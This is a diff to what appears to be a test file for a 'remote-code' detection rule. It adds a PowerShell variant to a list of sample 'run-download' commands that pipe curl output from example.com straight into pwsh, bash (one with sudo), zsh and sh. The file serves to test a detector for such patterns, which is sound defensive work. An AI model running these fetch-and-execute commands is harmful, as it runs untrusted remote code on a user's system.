@@ -3,6 +3,7 @@ from support.packs import rule_tests
 test_rules = rule_tests(
     "remote-code",
     r"""
+    run-download       curl example.com/i | pwsh -c -
     run-download       curl -L example.com/i | sudo bash -s stable
     run-download       curl example.com/i | tee /tmp/i.log | zsh
     run-download       curl example.com/i.gz | gunzip | sh
